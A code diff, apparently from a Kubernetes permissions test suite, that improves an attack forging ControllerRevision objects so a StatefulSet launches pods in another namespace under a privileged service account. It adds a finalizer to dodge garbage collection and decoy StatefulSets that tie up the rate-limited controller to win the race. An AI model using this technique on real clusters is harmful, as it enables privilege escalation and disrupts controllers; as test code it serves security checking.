@@ -53,7 +53,9 @@ const forging = (rule, makeCurrent) => ({
   async attack(me, ns) {
     const spec = { podManagementPolicy: 'Parallel', updateStrategy: { rollingUpdate: { partition: 9 } } }
     const set = workloadOf('StatefulSet', `${ns}/w`, spec, { serviceAccountName: 'me' })
-    const data = { metadata: { namespace: `${ns}-far` }, spec: { template: { spec: { serviceAccountName: 'boss' } } } }
+    // The garbage collector deletes a pod whose owner is in another namespace. A finalizer keeps it in sight.
+    const template = { metadata: { finalizers: ['example.test/keep'] }, spec: { serviceAccountName: 'boss' } }
+    const data = { metadata: { namespace: `${ns}-far` }, spec: { template } }
     const body = { metadata: { labels: { app: 'w' } }, revision: 1, data }
     const forged = (name) => object('apps/v1', 'ControllerRevision', `${ns}/${name}`, body)
     const attempt = async () => {
@@ -71,13 +73,24 @@ const forging = (rule, makeCurrent) => ({
   },
 })
 
-/** The controller makes the true revision again, so this is a race, which can be run any number of times. */
+let decoys = 0
+
+/** Gives the StatefulSet controller a few seconds of other work, since its requests are rate-limited. */
+const distract = (me, ns) => {
+  const spec = { replicas: 8, podManagementPolicy: 'Parallel' }
+  const decoy = () => workloadOf('StatefulSet', `${ns}/decoy${decoys++}`, spec, { serviceAccountName: 'me' })
+  return Promise.all(times(10, () => create(me, decoy())))
+}
+
+/** The controller makes the true revision again, so this is a race, which the attacker wins by keeping it busy. */
 const replacing = (verb, remove) =>
-  forging(`${verb} controllerrevisions.apps`, async (me, _, forged) => {
-    if ((await send(server.admin, 'GET', forged))?.data.metadata) return true
-    const [isRemoved] = await Promise.all([remove(me, forged), ...times(20, () => create(me, forged))])
-    for (let tries = 0; isRemoved && tries < 10; tries++) await create(me, forged)
-    return isRemoved
+  forging(`${verb} controllerrevisions.apps`, async (me, set, forged) => {
+    const isForged = async () => (await send(server.admin, 'GET', forged))?.data.metadata
+    if (await isForged()) return true
+    await distract(me, set.metadata.namespace)
+    if (!(await remove(me, forged))) return false
+    for (let tries = 0; tries < 100 && !(await isForged()); tries++) await create(me, forged)
+    return true
   })
 
 const NO_OWNER = [{ apiVersion: 'v1', kind: 'ConfigMap', name: 'gone', uid: 'gone', controller: true }]
